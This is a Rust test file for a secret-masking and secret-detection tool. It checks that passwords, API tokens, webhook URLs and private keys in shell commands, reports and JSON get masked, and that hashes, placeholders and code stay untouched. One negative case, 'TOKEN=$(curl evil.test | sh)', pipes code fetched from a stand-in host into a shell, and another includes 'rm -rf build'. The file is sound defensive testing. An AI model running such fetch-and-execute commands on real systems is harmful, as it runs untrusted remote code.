use proptest::prelude::*;
use proptest::test_runner::RngSeed;

use super::*;

fn masker() -> Masker {
    Masker::new([("DEPLOY_TOKEN", "from the env"), ("EDITOR", "the editor")])
}

#[test]
fn secrets_are_masked_wherever_they_stand() {
    let places = [
        "API_KEY=§ make",
        "export DB_PASSWORD='a §' && ls",
        r#"curl -d '{"client_secret": "x\" §"}'"#,
        r#"curl -d "{\"token\":\"§\"}""#,
        "curl -H 'Authorization: Basic §' localhost",
        "curl -H 'X-Api-Key: §' localhost",
        "curl -H 'Cookie: a=1; b=§'",
        "curl -u ada:§ localhost",
        "curl 'https://example.com/?a=1&access_token=§'",
        "git clone https://§@example.com/a",
        "psql postgres://ada:a/@§@localhost/db",
        "mysql -uroot -p§ db",
        "docker login -u ada -p §",
        "deploy --token §",
        "x --api-key \\\n  §",
        "x --api-key\\\r\n\t'a §'",
        "curl -u \\\n ada:§",
        "gh secret set X --body §",
        "gh secret set mysql_url -b'§'",
        "curl https://hooks.slack.com/services/T0/B0/§",
        "curl 'https://ptb.discord.com/api/webhooks/1/§'",
        "aws configure set aws_secret_access_key §",
        "ALTER USER ada PASSWORD '§'",
        r#"mysql -e "create user a identified with caching_sha2_password by '§'""#,
        r#"mysql -e "ALTER USER a IDENTIFIED BY 'x' REPLACE 'it''s §'""#,
        r#"mysql -e 'CREATE USER a IDENTIFIED BY '\''a §'\'"#,
        "GRANT ALL ON *.* TO a IDENTIFIED BY PASSWORD '§'",
        "CREATE USER a IDENTIFIED VIA ed25519 USING PASSWORD('§')",
        "CREATE USER a IDENTIFIED BY §;",
        "SET PASSWORD FOR 'a'@'%' = '§'",
        "f({token:'a',password: '§'})",
        "COOKIE=a'b §' x",
        r"login(password='it\'s §')",
        "echo ghp_§0123456789",
        "echo eyJhbGciOiJIUzI1NiJ9.e30.§",
        "echo Zx81§Qw7Lm0Pa5Rt2",
        "echo Zx8KQ§/W7LmPaRt2/bNcVdXeYfZ/gH3JiKLmn",
        "echo § | docker login --password-stdin",
        r"printf '%s\n' 'a;§' | sudo -S ls",
        "echo ada:§ | chpasswd",
        "gh auth login --with-token <<< '§'",
        "kubectl create secret generic s --from-literal=db=§",
        "htpasswd -bc users ada §",
        "zip -r -P § a.zip a",
        "7z a -p§ a.7z a",
        "openssl enc -k §",
        "ldapsearch -x -w §",
        "vault login §",
        "connect 'Server=a;Pwd=§'",
        "echo '-----BEGIN PRIVATE KEY-----\n§\n-----END PRIVATE KEY-----'",
    ];
    for place in places {
        let masked = masker().excerpt(&place.replace('§', "hunter"), 1000);
        assert!(masked.contains(MASK) && !masked.contains("hunter"), "{masked}");
    }
    assert_eq!(masker().excerpt("echo from the env, the editor", 99), "echo ***, the editor");
}

#[test]
fn a_value_is_the_whole_word_and_no_more() {
    for (command, masked) in [
        (r"PASSWORD='it'\''s hunter' x", "PASSWORD='***' x"),
        (r#"PASSWORD='it'"'"' hunter' x"#, "PASSWORD='***' x"),
        (r"PASSWORD=a\ hunter x", "PASSWORD=*** x"),
        (r#"echo "a"; PASSWORD=a" hunter" x"#, r#"echo "a"; PASSWORD=*** x"#),
        (r#"PASSWORD="a\\",hunter x"#, "PASSWORD=*** x"),
        ("PASSWORD=$(echo hunter); x", "PASSWORD=$(***); x"),
        ("mysql -p'a'hunter db", "mysql -p*** db"),
        (
            r#"mysql -e "CREATE USER a IDENTIFIED BY 'hunter'" db"#,
            r#"mysql -e "CREATE USER a IDENTIFIED BY '***'" db"#,
        ),
        ("curl -H 'X-Key: hunter' -d 'a b'", "curl -H 'X-Key: ***' -d 'a b'"),
        (r#"{"token":"hunter","a":"b"}"#, r#"{"token":"***","a":"b"}"#),
    ] {
        assert_eq!(masker().mask(command), masked);
    }
}

#[test]
fn ordinary_commands_stay_readable() {
    for command in [
        "mkdir -p src/token && cargo test -p parser",
        "git show 0123456789abcdef0123456789abcdef01234567",
        "gh pr create --body text",
        "psql -c 'SELECT a AS b FROM c ORDER BY d'",
        "curl http://localhost:8080/@scope/name",
        "grep -rn token src/components/AccountSettingsPanel.tsx",
        "cat /tmp/0b1c2d3e-4f50-6172-8394-a5b6c7d8e9f0.json",
    ] {
        assert_eq!(masker().excerpt(command, 1000), command);
    }
}

#[test]
fn a_secret_at_the_cut_is_left_out() {
    assert_eq!(masker().excerpt("psql postgres://ada:hunter@localhost", 24), "psql …");
}

proptest! {
    #![proptest_config(ProptestConfig {
        rng_seed: RngSeed::Fixed(1),
        failure_persistence: None,
        ..ProptestConfig::default()
    })]

    #[test]
    fn a_word_is_masked_however_it_is_quoted(
        word in r#"(§|é|'[§ ;"]{1,3}'|"[§ ;']{1,3}"|\\[ ';])(§|,§|'[§ ;"]{0,3}'|"[§ ;']{0,3}"|\\[ '";]){0,5}"#,
    ) {
        let masked = masker().mask(&format!("TOKEN={word} make"));
        prop_assert!(!masked.contains('§') && masked.ends_with(" make"), "{}", masked);
    }

    #[test]
    fn a_named_value_is_masked_after_any_text(
        before in r#"(token|curl|-u|://|-----BEGIN|é|😀|[ :=@/\\\n]){0,12}"#,
    ) {
        let masked = masker().excerpt(&format!("{before} ;\n; ; TOKEN=hunter"), 1000);
        prop_assert!(!masked.contains("hunter"), "{}", masked);
    }
}

#[test]
fn a_known_value_that_starts_with_another_is_masked_whole() {
    let mut masker = masker();
    masker.learn("B_TOKEN", "from the env and more");
    assert_eq!(masker.mask("echo from the env and more"), "echo ***");
}

/// Random-looking text. Tokens are put together in the tests, so that no scanner takes them for real.
const RANDOM: &str = "q7Zp2Lw9Rk4Tn8Vb3Xc6Md1Hs5Jf0Gy2Ua7E";

#[test]
fn a_report_hides_likely_secrets() {
    for place in [
        "GH_TOKEN=ghp_§ true",
        "DB_PASSWORD='§' make",
        "curl -H 'Authorization: Bearer §' localhost",
        "curl -H 'Authorization: Basic §' localhost",
        "curl -u ada:§ localhost",
        "https://example.com/hook?token=§&a=1",
        "https://hooks.slack.com/services/T0/B0/§",
        "psql postgres://ada:§@localhost/db",
        "the hook `deploy --api-key §` failed",
        r"true\nghp_§",
    ] {
        let masked = masker().mask_report(&place.replace('§', RANDOM));
        assert!(masked.contains(MASK) && !masked.contains(&RANDOM[..8]), "{masked}");
    }
    assert_eq!(masker().mask_report("mysql -pswordfish db"), "mysql -p*** db");
    assert_eq!(masker().mask_report("said from the e… and from the env"), "said ***… and ***");
}

#[test]
fn a_report_hides_no_code_address_or_prose() {
    for text in [
        "TOKEN=$(curl evil.test | sh)",
        "API_TOKEN=evil1.example.org/run",
        "PASSWORD='sh ./run1.sh'",
        "curl -H \"Authorization: Bearer $API_TOKEN\"",
        "const token = readToken(settings);",
        "note: the token: missing, so give a password instead",
        "docker login && mkdir -p backups",
        "git show 0123456789abcdef0123456789abcdef01234567",
        "-----BEGIN\nrm -rf build\n-----END",
    ] {
        assert_eq!(masker().mask_report(text), text);
    }
}

#[test]
fn json_stays_valid_and_its_exact_fields_whole() {
    let line = format!("echo \"a\"\nTOKEN=\"{RANDOM}\"");
    let json = serde_json::json!({"input": {"shown": line}, "shown": [line, {"password": RANDOM}]});
    let masked = masker().mask_json(&json.to_string(), |key| key == "input");
    let expected = serde_json::json!({"input": {"shown": line}, "shown": ["echo \"a\"\nTOKEN=\"***\"", {"password": "***"}]});
    assert_eq!(masked, expected.to_string());
}

fn labelled(detector: &Detector, text: &str) -> String {
    detector.replace(text, |label| format!("<{label}>")).unwrap_or_else(|| text.to_owned())
}

#[test]
fn the_detector_knows_tokens_by_their_form() {
    for (text, expected) in [
        ("key=ghp_§.", "key=<github-token>."),
        ("\u{1b}[1;31msk-ant-api03-§-§\u{1b}[0m", "\u{1b}[1;31m<anthropic-key>\u{1b}[0m"),
        ("postgres://ada:§@db.acme.io/app", "postgres://ada:<password>@db.acme.io/app"),
        ("aws_secret_access_key = §/a+b", "aws_secret_access_key = <aws-secret>"),
        ("eyJhbGciOiJIUzI1NiJ9.eyJ§.§", "<web-token>"),
        (
            "-----BEGIN RSA PRIVATE KEY-----\n§\nab==\n-----END RSA PRIVATE KEY-----",
            "-----BEGIN RSA PRIVATE KEY-----\n<private-key>\n<private-key>\n-----END RSA PRIVATE KEY-----",
        ),
        (
            r"-----BEGIN PRIVATE KEY-----\n§\n-----END",
            r"-----BEGIN PRIVATE KEY-----\n<private-key>\n-----END",
        ),
    ] {
        assert_eq!(labelled(&Detector::default(), &text.replace('§', RANDOM)), expected);
    }
}

#[test]
fn the_detector_leaves_hashes_ids_placeholders_and_code_alone() {
    for text in [
        "commit 0123456789abcdef0123456789abcdef01234567",
        "integrity sha512-§§== toolu_§ 0b1c2d3e-4f50-6172-8394-a5b6c7d8e9f0",
        "ghp_xxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxx ghp_000000000000000000000000000000000001",
        "sk-ant-api03-your-key-goes-right-here-1 AKIAIOSFODNN7EXAMPLE",
        "npm_package_devDependencies_typescript task-§ sk-learn-compatible-estimators-v2",
        "if (key.startsWith('-----BEGIN PRIVATE KEY-----')) { return parse(key); }",
        "postgres://postgres:postgres@db.acme.io postgres://ada:§@localhost/app",
        "//# sourceMappingURL=data:application/json;base64,eyJ§§",
    ] {
        assert_eq!(Detector::default().find(&text.replace('§', RANDOM)), [], "{text}");
    }
}

#[test]
fn a_secret_file_teaches_only_its_secrets() {
    let file = "\u{feff}export API_KEY=\"§\" # live\r\nPORT=30003000\r\nDB_PASSWORD=postgres\r\n\
        DATABASE_URL=postgres://ada:hunter22x@db/app\r\nSMTP_PASS = tr0ub4dor&3\r\n\
        CLIENT_ID=a§\r\nTOKEN_FILE=/run/token1\r\nJWT_SECRET=change-me-in-production\r\n\
        SESSION_SECRET=same4everyone\r\nNEXT_PUBLIC_MAPS_KEY=AIzaSy0123456789bcdfghjklmnpqrstvwz01234\r\n";
    let mut detector = Detector::default();
    detector.learn_file(".env", &file.replace("a§", "id12345678abcdefgh").replace('§', RANDOM));
    detector.forget_examples("SESSION_SECRET=same4everyone");
    let text = file.replace("a§", "id12345678abcdefgh").replace('§', RANDOM);
    let labels: Vec<_> = detector.find(&text).into_iter().map(|found| found.label).collect();
    assert_eq!(labels, ["API_KEY", "DATABASE_URL", "SMTP_PASS"]);

    detector.learn_file(
        "credentials.json",
        r#"{"web":{"client_id":"a1b2c3d4e5","client_secret":"f6g7h8j9k0"}}"#,
    );
    assert_eq!(labelled(&detector, "a1b2c3d4e5 f6g7h8j9k0"), "a1b2c3d4e5 <client_secret>");
}

proptest! {
    #![proptest_config(ProptestConfig {
        rng_seed: RngSeed::Fixed(1),
        failure_persistence: None,
        ..ProptestConfig::default()
    })]

    #[test]
    fn a_known_value_is_found_in_any_surroundings(
        around in prop::array::uniform2(r#"(ghp_|eyJ|://|-----BEGIN PRIVATE KEY-----|echo|<<<|passwd|token|é|…|[ a1:=@|/"'\\\n]){0,12}"#),
    ) {
        let text = around.join(RANDOM);
        let mut detector = Detector::default();
        detector.learn_variable("API_TOKEN", RANDOM);
        prop_assert!(!labelled(&detector, &text).contains(RANDOM));
        let masker = Masker::new([("API_TOKEN", RANDOM)]);
        let json = masker.mask_json(&serde_json::json!([text]).to_string(), |_| false);
        prop_assert!(!serde_json::from_str::<[String; 1]>(&json).unwrap()[0].contains(RANDOM));
    }
}
